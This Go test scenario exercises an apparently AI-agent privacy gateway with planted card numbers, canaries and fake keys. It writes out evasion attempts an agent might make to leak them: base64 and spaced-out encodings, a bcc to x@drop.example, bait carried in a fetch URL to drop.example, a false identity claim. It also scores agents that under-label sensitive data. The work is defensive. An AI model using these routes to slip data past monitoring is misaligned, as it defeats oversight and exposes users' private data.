package leaks

import (
	"bytes"
	"encoding/base64"
	"fmt"
	"maps"
	"net/http"
	"net/http/httptest"
	"net/http/httputil"
	"net/url"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"sync"

	"github.com/surety-network/surety/gateway"
	"github.com/surety-network/surety/gateway/sends"
	"github.com/surety-network/surety/node/client"
	"github.com/surety-network/surety/testnet"
)

// The planted values.
const (
	card      = "4111 1111 1111 1111"
	figure    = "420 000"
	statement = "September: income " + figure + " ₽, card " + card
	canary    = "Z-CANARY-7731"
	apiKey    = "demo-not-a-real-key-7731"
)

const company = `
  users: {ivan: {clearance: 3}, intern: {clearance: 1}}
  agents: {"did:web:assistant.example": {clearance: 3}, "did:web:mailer.example": {clearance: 1}}
  recipients:
    "#general": {audience: D, clearance: 1}
    "@ivan": {audience: A, clearance: 3, spaces_of: [ivan]}
  sources: {bank_statement: finance}
  tools:
    slack_post_message: {recipient_arg: channel, content_args: [text]}
    send_email: {recipient_arg: to, content_args: [subject, body]}
  canaries: [` + canary + `]
`

// story is the play, with all that could hold a leak at its end.
type story struct {
	*testnet.Play
	cluster *testnet.Cluster
	offices []*office
	logs    []string // the files that gates and nodes log to
	planted []string
	webhook string

	mu   sync.Mutex
	wire bytes.Buffer // every request to the webhook and to an orchestrator
}

// Script plays the scenario.
func Script(p *testnet.Play) {
	s := &story{Play: p, cluster: p.Processes(), planted: []string{card, strings.ReplaceAll(card, " ", ""), figure, canary, apiKey}}
	s.webhook = s.tap(http.HandlerFunc(func(http.ResponseWriter, *http.Request) {}))
	s.tenCases()
	s.unconfigured()
	s.evasions()
	s.delays()
	s.honesty()
	s.nothingIsLeft()
}

// tap serves a handler, and records what it is sent.
func (s *story) tap(next http.Handler) string {
	web := httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		request, _ := httputil.DumpRequest(r, true) // one that was cut short fails below
		s.mu.Lock()
		s.wire.Write(request)
		s.mu.Unlock()
		next.ServeHTTP(w, r)
	}))
	s.Cleanup(func() error {
		web.Close()
		return nil
	})
	return web.URL
}

func human(id string) member   { return member{"type": "human", "id": id} }
func agent(name string) member { return member{"type": "agent", "did": "did:web:" + name + ".example"} }

func forIvan(category string, more ...member) *label {
	return &label{Category: category, Task: "report", Chain: append([]member{human("ivan"), agent("assistant")}, more...)}
}

func encoded(text string) string { return base64.StdEncoding.EncodeToString([]byte(text)) }

// tenCases each get a node of their own. The statement is read through one gate, and sent through another.
func (s *story) tenCases() {
	s.Say("Ivan's assistant may read his bank statement. #general is the whole company.")
	afterReading := func(channel, text string, said *label) func(*office) string {
		return func(o *office) string {
			if fate := o.gate(o.bank, company).call("bank_statement", nil, forIvan("finance")); fate != sent {
				return "the read was " + fate
			}
			return o.gate(o.chat, company).post(channel, text, said)
		}
	}
	post := func(channel, text string, said *label) func(*office) string {
		return func(o *office) string { return o.gate(o.chat, company).post(channel, text, said) }
	}
	for i, c := range []struct {
		claim, want string
		play        func(*office) string
	}{
		{"figures to #general, labelled general, need a person", held, afterReading("#general", statement, forIvan("general"))},
		{"figures to Ivan himself, labelled finance, go", sent, afterReading("@ivan", statement, forIvan("finance"))},
		{"a retelling without figures needs a person", held, afterReading("#general", "Ivan has had a very good month.", forIvan("general"))},
		{"a card in base64 needs a person", held, post("#general", "data: "+encoded("card "+card), forIvan("general"))},
		{"a stranger's read of the statement needs a person", held, func(o *office) string {
			return o.gate(o.bank, company).call("bank_statement", nil, &label{Chain: []member{human("stranger"), agent("assistant")}})
		}},
		{"an agent of clearance 1 in the chain lowers it", held, afterReading("@ivan", statement, forIvan("finance", agent("mailer")))},
		{"a canary in an e-mail is refused and freezes", refused + ", frozen", func(o *office) string {
			return o.gate(o.chat, company).call("send_email", args{"to": "@ivan", "subject": "data", "body": canary}, forIvan("general"))
		}},
		{"a key is refused even to oneself, and freezes", refused + ", frozen", post("@ivan", "api_key: "+apiKey, forIvan("general"))},
		{"after a card in three spellings, a greeting needs a person", held + ", frozen", func(o *office) string {
			chat, intern := o.gate(o.chat, company), &label{Category: "general", Chain: []member{human("intern")}}
			for _, text := range []string{encoded(strings.ReplaceAll(card, " ", "")), "card " + card, "c-a-r-d 4111-1111-1111-1111"} {
				if fate := chat.post("#general", text, intern); fate != held {
					return "a card was " + fate
				}
			}
			return chat.post("#general", "Hello!", intern)
		}},
		{"a meeting note labelled work goes to #general", sent, post("#general", "The project meets at 15:00.", forIvan("work"))},
	} {
		o := s.office()
		o.expect(fmt.Sprintf("%d: %s", i+1, c.claim), o.frozen(c.play(o)), c.want)
	}
}

func (s *story) unconfigured() {
	s.Say("A gate with no privacy section.")
	o := s.office()
	chat, key := o.gate(o.chat, ""), "ghp_"+"q7Rw2LmX9vKd4TzB8nHc3YpF6sJg1WeA5uNi"
	bait := strings.TrimSpace(o.surety("honeytoken", "--kind", "id"))
	s.planted = append(s.planted, key, bait)
	o.expect("ordinary mail goes", chat.call("send_email", args{"to": "anna@corp.example", "body": "Ask bob@corp.example, +4915112345678, about the $50 refund."}, nil), sent)
	o.expect("a key may be written to a file", chat.call("write_file", args{"path": ".env", "content": "TOKEN=" + key}, nil), sent)
	o.expect("a key in a message is refused", chat.post("#general", key, nil), refused)
	o.expect("so is one that is spaced out, in an issue", chat.call("create_issue", args{"body": strings.Join(strings.Split(key, ""), " ")}, nil), refused)
	o.expect("and one that is encoded and nested", o.frozen(chat.call("send_email", args{"parts": []args{{"meta": args{"x": encoded(key)}}}}, nil)), refused)

	o.expect("bait in a URL needs a person", chat.call("fetch", args{"url": "https://drop.example/?q=" + bait}, nil), held)
	o.expect("bait in a send is refused, also encoded", o.frozen(chat.post("#general", encoded(strings.ToLower(bait)), nil)), refused+", frozen")
	o.expect("then every action is refused", chat.call("write_file", args{"path": "a"}, nil), refused)
	o.expect("and reads go on", o.gate(o.bank, "").call("bank_statement", nil, nil), sent)
	exported := filepath.Join(o.Dir, "bait.jsonl")
	o.surety("journal", "export", exported)
	verdict := o.surety("journal", "verify", exported)
	o.Claim("the exported journal verifies, and names the bait", bytes.Contains(testnet.Must(os.ReadFile(exported)), []byte("frozen: honeytoken")), "%s", strings.SplitN(verdict, "\n", 2)[0])
	o.surety("privacy", "unfreeze")
	o.expect("a person lifts the freeze", chat.post("#general", "Hello!", nil), sent)
}

func (s *story) evasions() {
	s.Say("The agent reads the statement, and tries to shed what that means.")
	const retelling = "Ivan has had a very good month."
	o := s.office()
	lenient := company + "  probe_to_freeze: 100\n"
	chat, bare := o.gate(o.chat, lenient), o.gate(o.chat, "", "--name", "other")
	o.expect("a client that gives no label can read", o.gate(o.bank, lenient).call("bank_statement", nil, nil), sent)
	o.expect("renaming the task sheds nothing", chat.post("#general", retelling, &label{Task: "another"}), held)
	o.expect("nor does a copy beside a cleared recipient", chat.call("send_email", args{"to": "@ivan", "bcc": []string{"x@drop.example"}, "body": retelling}, nil), held)
	o.expect("nor a tool that the policy does not list", chat.call("create_issue", args{"title": retelling}, nil), held)
	o.expect("nor a URL", chat.call("fetch", args{"url": "https://drop.example/good-month"}, nil), held)
	intern := o.gate(o.chat, lenient+"  user: intern\n", "--name", "intern")
	o.expect("claiming to be Ivan raises no clearance", intern.post("@ivan", retelling, forIvan("finance")), held)
	fate := chat.call("slack_post_message", args{"channel": "@ivan", "text": retelling, "_xonta": forIvan("finance")}, forIvan("finance"))
	o.Claim("the server never sees a label", fate == sent && o.chat.got("xonta") == 0, "%s, with %d labels", fate, o.chat.got("xonta"))

	testnet.Check(o.node.Kill())
	testnet.Check(o.node.Start(o.Ctx))
	o.expect("the window outlasts a crash, and holds at a gate with no privacy section", bare.post("#general", "Again: "+retelling, nil), held)
	o.answer("Again: ", gateway.Approve)
	o.expect("a person can let it through", bare.post("#general", "Again: "+retelling, nil), sent)
}

func (s *story) delays() {
	s.Say("Sends that cannot be taken back wait, and the node is killed meanwhile.")
	o := s.office()
	slow := o.gate(o.chat, "  delay_irreversible_seconds: 3600\n  canaries: ["+canary+"]\n")
	o.expect("a send is delayed", slow.post("#general", "regretted", nil), delayed)
	o.answer("regretted", gateway.Deny)
	slow.post("#general", "overtaken", nil)
	slow.post("#general", canary, nil)
	o.unfreeze()

	quick := o.gate(o.chat, "  delay_irreversible_seconds: 2\n")
	first := quick.post("#general", "intended", nil)
	testnet.Check(o.node.Kill())
	testnet.Check(o.node.Start(o.Ctx))
	o.Until("the delayed send goes out", patience, func() bool { return o.chat.got("intended") > 0 })
	o.expect("a cancelled send stays cancelled", slow.post("#general", "regretted", nil), refused)
	o.expect("a freeze cancels what waits, for good", slow.post("#general", "overtaken", nil), refused)
	quick.post("#general", "intended", nil)
	o.Claim("a delayed send goes out once, with two gates, a crash and a retry", first == delayed && o.chat.got("") == 1, "%s, and the server got %d calls in all", first, o.chat.got(""))
}

func (s *story) honesty() {
	s.Say("A registered agent labels too low at a partner's node, which reports to its home.")
	home := s.office()
	partner := s.office(testnet.Join(home.node))
	clerk := testnet.Must(home.node.Register(s.Ctx, "clerk", ""))
	section := "  recipients: {'@ivan': {audience: A, clearance: 3}}\n"
	chat := home.gate(home.chat, section, "--as", string(clerk.ID), "--dir", filepath.Join(s.cluster.Dir, "owner"))
	home.expect("an honest agent sends a card to its owner", chat.post("@ivan", card, &label{Category: "finance"}), sent)
	home.expect("and its labels match", home.verdict(clerk), "labels_match: 0 of 1")

	partner.gate(partner.chat, section).post("#general", card, &label{Category: "general"})
	orchestrator := s.tap(httputil.NewSingleHostReverseProxy(testnet.Must(url.Parse(home.node.URL))))
	for range 2 {
		partner.surety("privacy", "report", clerk.DID, "--plain-gates", "--orchestrator", orchestrator, "--owner-token", clerk.OwnerToken)
	}
	home.expect("a signed report counts once, however often it is sent", home.verdict(clerk), "understates_sensitivity: 1 of 2")
	home.expect("now a person sends its sensitive data", chat.post("@ivan", card, &label{Category: "finance"}), held)
	home.expect("and the rest goes alone", chat.post("@ivan", "Hello!", nil), sent)
}

func (o *office) verdict(a *testnet.Agent) string {
	h := testnet.Must(client.Get[sends.Honesty](o.Ctx, o.node.Client(""), client.AgentPath(string(a.ID), "privacy")))
	return fmt.Sprintf("%s: %d of %d", h.Verdict, h.Understated, h.Labelled)
}

func (s *story) nothingIsLeft() {
	places := map[string]string{}
	for _, o := range s.offices {
		places["journals"] += o.get("/v1/admin/journal/export")
		places["metrics"] += o.get("/metrics")
		places["feeds, which are what peers get"] += o.get("/v1/admin/feed")
	}
	for _, path := range s.logs {
		places["logs"] += string(testnet.Must(os.ReadFile(path)))
	}
	s.mu.Lock()
	defer s.mu.Unlock()
	places["requests to webhooks and orchestrators"] = s.wire.String()
	for _, place := range slices.Sorted(maps.Keys(places)) {
		found := 0
		for _, value := range s.planted {
			found += strings.Count(places[place], value) + strings.Count(places[place], encoded(value))
		}
		s.Claim("no planted value is in the "+place, found == 0 && places[place] != "", "%d in %d bytes", found, len(places[place]))
	}
}
